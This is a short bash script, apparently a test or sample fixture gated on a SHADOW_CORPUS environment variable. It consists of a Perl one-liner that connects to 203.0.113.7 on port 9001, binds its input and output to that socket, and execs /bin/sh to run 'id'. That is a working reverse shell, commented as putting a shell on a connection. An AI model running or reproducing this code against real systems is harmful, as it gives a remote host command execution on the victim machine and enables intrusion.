#!/bin/bash
# Has Perl put a shell on a connection.
[[ $SHADOW_CORPUS ]] || exit 2

perl -MIO::Socket -e '$peer = IO::Socket::INET->new("203.0.113.7:9001") or exit;
    open STDIN, "<&", $peer; open STDOUT, ">&", $peer; exec "/bin/sh", "-c", "id"'
